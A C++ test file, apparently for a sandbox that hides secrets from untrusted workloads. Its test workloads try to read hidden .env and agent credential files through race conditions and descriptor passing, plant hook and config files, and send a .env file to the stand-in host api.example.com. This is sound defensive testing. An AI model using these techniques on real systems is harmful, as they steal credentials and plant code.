// Covers while the host's files change, on the real kernel.
#include <csignal>
#include <filesystem>

#include "runtime-enforcer/testing/live_site.h"
#include "runtime-enforcer/testing/network/world.h"

namespace cordon::testing {
namespace {

namespace fs = std::filesystem;
using Catch::Matchers::VectorContains;

void CheckLateNames(const LiveSite& site, const std::string& mount) {
  CAPTURE(mount);
  site.Agent("mounts { " + mount + R"( "."; hide "./keys" optional })");
  const ProcessResult run = site.Live(R"sh(mkdir saved; echo made-up > saved/.env; start
    try='for file in .env saved/.env a/b/.env.local moved/in/id_rsa keys/one; do
      read -r line < $file && echo "$line"; done 2> /dev/null; echo tried'
    inside "$try"
    echo made-up > .env; mkdir -p a/b keys; echo made-up > a/b/.env.local; echo made-up > keys/one
    echo made-up > ../home/new; mv ../home/new saved/.env
    mkdir -p ../home/tree/in; echo made-up > ../home/tree/in/id_rsa; mv ../home/tree moved
    echo open > a/b/.env.example
    inside "$try; cat a/b/.env.example"
    rm .env; echo made-up > .env; mv saved/.env saved/.env~; echo made-up > saved/.env
    inside "$try; cat saved/.env~ 2> /dev/null"
    finish)sh");
  CHECK(run.out == "tried\ntried\nopen\ntried\nstatus 0\n");
  CHECK_THAT(run.err, Has("a/b/.env.local") && Has("hidden by std/secrets.cordon"));
  CHECK_THAT(site.Events({"change", "target"}, "file"),
             VectorContains("created " + site / "a/b/.env.local"));
}

// The poller never pauses.
void CheckSaves(const LiveSite& site) {
  site.Write("poll.py", R"(import os
print("polling", flush=True)
while not os.path.exists("stop"):
    try:
        print(open(".env").read(), end="")
    except OSError:
        pass
)");
  const ProcessResult run = site.Live(R"sh(echo made-up > .env; start
    begin 'python3 -IS poll.py'; read -r line <&9
    for i in $(seq 40); do
      echo made-up > ../home/new; mv ../home/new .env; sleep 0.01
      rm .env; echo made-up > .env; sleep 0.01
    done
    touch stop; collect; finish)sh");
  CHECK(run.out == "status 0\n");
}

void CheckPlanting(const LiveSite& site) {
  const ProcessResult run = site.Live(R"sh(git init -q; rm -r .git/hooks; mkdir sub; start
    inside 'mkdir .vscode .claude .git/hooks; echo true > file
      for name in .envrc sub/.envrc .vscode/tasks.json .claude/settings.json .mcp.json \
          .git/hooks/pre-commit .git/commondir; do
        echo true > $name || cp file $name || ln file $name || ln -s "$PWD/file" $name ||
          mv file $name || continue
        echo "planted $name"
      done 2> /dev/null
      rmdir .vscode .claude; mkdir other; echo true > other/tasks.json; mv other .vscode
      mkdir linked; echo true > linked/settings.json; ln -s linked .claude 2> /dev/null
      mkdir own; echo true > own/.envrc; cat own/.envrc'
    finish; find . -name '*.set-aside' | sort)sh");
  CHECK(run.out ==
        "true\nstatus 0\n./.claude.set-aside\n./.vscode/tasks.json.set-aside\n"
        "./own/.envrc.set-aside\n");
  CHECK_THAT(run.err, Has("own/.envrc' was made by the workload"));
}

TEST_CASE("a hidden name that appears or is replaced is covered at once, and the run goes on") {
  CORDON_LIVE_SITE(GENERATE("namespace", "gvisor"));
  CheckLateNames(site, GENERATE("write", "overlay", "read"));
}

TEST_CASE("a program that polls a hidden file while it is saved never reads it") {
  CORDON_LIVE_SITE(GENERATE("namespace", "gvisor"));
  CheckSaves(site);
}

TEST_CASE(
    "the owner may read a hidden file as soon as it is saved, while the workload opens nothing") {
  CORDON_LIVE_SITE(GENERATE("namespace", "gvisor"));
  const ProcessResult run = site.Live(R"sh(echo made-up > .env; start; inside true; sleep 1.2
    for i in $(seq 20); do rm .env; echo made-up > .env; read -r line < .env; sleep 0.01; done
    finish)sh");
  CHECK(run.out == "status 0\n");
}

TEST_CASE("a program that polls with O_PATH, and parks what it gets in a socket, never reads it") {
  CORDON_LIVE_SITE("namespace");
  site.Write("park.py", R"(import os, socket, time
near, far = socket.socketpair(type=socket.SOCK_DGRAM | socket.SOCK_NONBLOCK)
while not os.path.exists("stop"):
    try:
        handle = os.open(".env", os.O_PATH)
        is_bare = os.fstat(handle).st_size > 0
        if is_bare:
            socket.send_fds(near, [b"."], [handle])
        os.close(handle)
        if is_bare:
            time.sleep(0.05)
            print(open(f"/proc/self/fd/{socket.recv_fds(far, 1, 1)[1][0]}").read())
    except OSError:
        pass
)");
  const ProcessResult run = site.Live(R"sh(echo made-up > .env; start; begin 'python3 park.py'
    for i in $(seq 40); do echo made-up > ../saved; mv ../saved .env; sleep 0.01; done
    touch stop; collect; finish)sh");
  CHECK(run.out == "status 0\n");
}

TEST_CASE("a workload that changes a path under its own call is ended once a bare secret is read") {
  CORDON_LIVE_SITE(GENERATE("namespace", "gvisor"));
  site.Write("flip.py", R"(import ctypes, os, sys, threading
libc = ctypes.CDLL(None)
path = ctypes.create_string_buffer(b"open")
def flip():
    while True:
        for name in b".env", b"open":
            ctypes.memmove(path, name, 4)
threading.Thread(target=flip, daemon=True).start()
sys.setswitchinterval(1e-5)
for count in range(1 << 30):
    file = libc.open(path, os.O_RDONLY)
    if file >= 0: os.close(file)
    if count == 200: print("racing", flush=True)
    if os.path.exists("stop"): break
)");
  const ProcessResult run = site.Live(R"sh(touch open; echo made-up > .env; start
    begin 'python3 -IS flip.py'; read -r line <&9
    for i in $(seq 1000); do  # The cover often comes first.
      kill -0 $job 2> /dev/null || break
      rm .env; echo made-up > .env; read -r line < .env; sleep 0.003
    done
    touch stop; collect; finish)sh");
  CHECK(run.out == "status 125\n");
  CHECK_THAT(run.err, Has("may have read it"));
}

TEST_CASE("renaming a folder of an overlay never carries off a secret that has just appeared") {
  const LiveSite site;
  site.Agent(R"(mounts { overlay "." })");
  // The secrets appear once the first files have been moved, and before the later folders have.
  const ProcessResult run = site.Live(R"sh(mkdir d; cd d; seq 40 | xargs mkdir
    for i in *; do seq -f "$i/%g" 50 | xargs touch; done; cd ..; start
    begin 'perl -e "rename q(d), q(moved)"; cat */*/.env 2> /dev/null; echo tried'
    for i in $(seq 2000); do ls -d ../store/changes/*/0/upper/.cordon-moving-* && break; done > /dev/null 2>&1
    for i in d/*; do echo made-up > $i/.env; done
    collect; finish; grep -rl made-up ../store/changes)sh");
  CHECK(run.out == "tried\nstatus 0\n");
}

TEST_CASE("a protected name that the workload makes does not stay in place") {
  CORDON_LIVE_SITE(GENERATE("namespace", "gvisor"));
  CheckPlanting(site);
}

TEST_CASE("covers hold by name in a guest", "[.slow]") {
  CORDON_LIVE_SITE("microvm");
  SECTION("late names") { CheckLateNames(site, GENERATE("write", "overlay")); }
  SECTION("saves") { CheckSaves(site); }
  SECTION("planted names") { CheckPlanting(site); }
  SECTION("a file of the workload's that the host then fills") {
    CHECK(site.Live(R"sh(start; inside 'mkdir own; echo mine > own/.env; exec 7< own/.env'
      echo made-up > own/.env; inside 'cat <&7 2> /dev/null || echo refused'; finish)sh")
              .out == "refused\nstatus 0\n");
  }
}

TEST_CASE("where no call is stopped, a late name still gets its mount") {
  const LiveSite site;
  site.Agent(R"(mounts { write "." }; syscalls { allow ptrace })");
  const ProcessResult run = site.Live(R"sh(echo kept > .envrc; start
    echo made-up > .env; echo saved > ../home/new; mv ../home/new .envrc
    inside 'until [ "$(grep -c /.env /proc/self/mountinfo)" = 2 ]; do sleep 0.01; done
      { cat .env || echo >> .envrc || echo held; } 2> /dev/null; echo true > .mcp.json'
    finish)sh");
  CHECK(run.out == "held\nstatus 0\n");
  CHECK_THAT(run.err, Has(".mcp.json' is protected, and was created during the run"));
}

TEST_CASE("when the host removes one pinned folder, the others stay pinned") {
  const LiveSite site;
  site.Agent(R"(mounts { write "." }; syscalls { allow ptrace })");
  CHECK(site.Live(R"sh(mkdir a b; touch a/.envrc b/.envrc; start; rm -r a; echo made-up > .env
    inside 'until grep -q "/.env " /proc/self/mountinfo; do sleep 0.01; done
      mv b c 2> /dev/null || echo pinned'; finish)sh")
            .out == "pinned\nstatus 0\n");
}

TEST_CASE("a workload that reads a bare secret is ended before the gateway forwards a byte") {
  const World world;
  const Site& site = world.site;
  // With reads unseen and the monitor stopped, the workload is sure to win.
  world.Network(R"(allow "api.example.com:7000")",
                R"(mounts { write "w" at "/w"; hide "/w/.env" }; audit { files writes })");
  site.Write("w/keep", "");
  Process cordon(site.RunLine(World::PythonLine(R"(
s = dial("api.example.com", 7000)
s.sendall(b"\0\0\0")
s.recv(3)
print("ready")
while not os.path.exists("/w/go"): time.sleep(0.01)
s.sendall(open("/w/.env", "rb").read())
print("sent")
time.sleep(600))")),
                 site.options);
  REQUIRE(Eventually([&] { return cordon.OutputSoFar() == "ready\n"; }));
  ::kill(cordon.pid(), SIGSTOP);
  REQUIRE(Eventually([&] {
    return Read("/proc/" + std::to_string(cordon.pid()) + "/stat").find(") T ") !=
           std::string::npos;
  }));
  site.Script("echo made-up > w/.env; touch w/go");
  CHECK(Eventually([&] { return cordon.OutputSoFar() == "ready\nsent\n"; }));
  ::kill(cordon.pid(), SIGCONT);
  const ProcessResult run = cordon.Wait();
  CHECK(run.status == 125);
  CHECK_THAT(run.err, Has("may have read it"));
  CHECK_THAT(site.Events({"change", "verdict", "target"}, "file"),
             VectorContains<std::string>("exposed kill /w/.env"));
  CHECK(world.Events("connect", {"bytes_out"}) == Words{"3"});
}

TEST_CASE("a hidden name in the workload's own folder is its own, until the host writes to it") {
  const LiveSite site;
  CHECK(site.Live(R"sh(start
    inside '{ echo mine > .env || echo refused; } 2> /dev/null
      mkdir own; echo mine > own/.env; echo more >> own/.env; cat own/.env'
    echo made-up >> own/.env
    inside 'cat own/.env 2> /dev/null || echo hidden'; finish)sh")
            .out == "refused\nmine\nmore\nhidden\nstatus 0\n");
}

TEST_CASE("a workload that passes for git and keeps a new hidden file open is ended") {
  const LiveSite site;
  const ProcessResult run = site.Live(R"sh(git init -q; start
    inside 'touch .git/index.lock; exec 7> .env; true < /dev/null'
    echo made-up > .env; wait $job; echo $?)sh");
  CHECK(run.out == "125\n");
  CHECK_THAT(run.err, Has("kept it open"));
}

TEST_CASE("the standard library covers agents' files, and spares dependencies and templates") {
  const LiveSite site;
  site.Agent(R"(mounts { write "."; read "~" })");
  for (const char* const name :
       {"../home/.claude/.credentials.json", "../home/.codex/auth.json", ".env.staging", ".npmrc",
        ".dev.vars", ".env.example", ".env.production.sample", ".claude/settings.json", ".mcp.json",
        ".claude/hooks/stop", "node_modules/a/.env", "node_modules/a/.vscode/settings.json",
        "build/_deps/b/.git/config"}) {
    site.Write(name, std::string(name) + "\n");
  }
  site.Write("cache/.git", "");
  CHECK(site.Shell(R"(exec 2> /dev/null
    cat ~/.claude/.credentials.json ~/.codex/auth.json .env.* .npmrc .dev.vars
    for file in .claude/settings.json .claude/hooks/stop .mcp.json; do echo >> $file && echo $file; done
    rm -r node_modules build cache && echo removed)")
            .out == ".env.example\n.env.production.sample\nremoved\n");
}

TEST_CASE("a file that is granted alone can be saved by rename, also after the host has done so") {
  CORDON_LIVE_SITE(GENERATE("namespace", "gvisor"));
  site.Agent(R"(mounts { write "~/state.json"; read "~/fixed" })");
  CHECK(site.Live(R"sh(echo the-old-text > ~/state.json; echo fixed > ~/fixed; start
    inside 'cd; echo new > saving; mv saving state.json; cat state.json; ls'; cat ~/state.json
    echo host > ~/saving; mv ~/saving ~/state.json
    inside 'echo newer > saving; mv saving state.json
      echo changed > saving; mv saving fixed 2> /dev/null || echo refused'
    finish; cat ~/state.json ~/fixed)sh")
            .out == "new\nfixed\nstate.json\nnew\nrefused\nstatus 0\nnewer\nfixed\n");
  CHECK_THAT(site.Live("run sh -c 'cd; echo again > saving; mv saving state.json'").err,
             !Has("refused"));
}

TEST_CASE("a launch needs few descriptors, and no current folder") {
  const Site site = Site::ForEachUser();
  std::string mounts;
  for (int i = 0; i < 1100; ++i)
    mounts += "read \"" + site / "w" + "\" at \"/m/" + std::to_string(i) + "\"\n";
  site.Write("w/a", "");
  site.Policy("mounts { " + mounts + " hide \"/m/7/a\" }");
  CHECK(site.Script(R"sh(ulimit -Sn 1024; policy=$PWD/p.cordon; mkdir gone; cd gone; rmdir ../gone
    "$0" run -p "$policy" -- sh -c 'ls /m | wc -l; ulimit -Sn')sh")
            .out == "1100\n1024\n");
}

TEST_CASE("a search of more folders than inotify can queue events for is made once") {
  if (!IsOnPath("strace")) CORDON_SKIP("it needs strace");
  const Site site = Site::ForThisUser();
  site.Policy(R"(mounts { write "w" at "/w"; hide "/w/**/*.pem" })");
  const ProcessResult run = site.Script(R"sh(mkdir w; (cd w; seq 9000 | xargs mkdir)
    strace -qq -e trace=inotify_add_watch -o calls "$0" run -p p.cordon -- true
    grep -c '/w/9000"' calls)sh");
  CHECK(run.out == "1\n");
}

TEST_CASE("a signal ends the launch's search, and nothing runs") {
  Site site = Site::ForEachUser();
  site.Policy(R"(mounts { write "w" at "/w"; hide "/w/**/*.pem" })");
  REQUIRE(site.Script("mkdir w; cd w; seq 600 | xargs mkdir").status == 0);
  site.options.before_exec = [] {
    sigset_t term;
    ::sigemptyset(&term);
    ::sigaddset(&term, SIGTERM);
    ::sigprocmask(SIG_BLOCK, &term, nullptr);
    ::raise(SIGTERM);
  };
  const ProcessResult run = site.Run({"touch", "/w/ran"});
  CHECK_THAT(run.err, Has("was ended by signal 15"));
  CHECK_FALSE(fs::exists(site / "w/ran"));
}

}  // namespace
}  // namespace cordon::testing
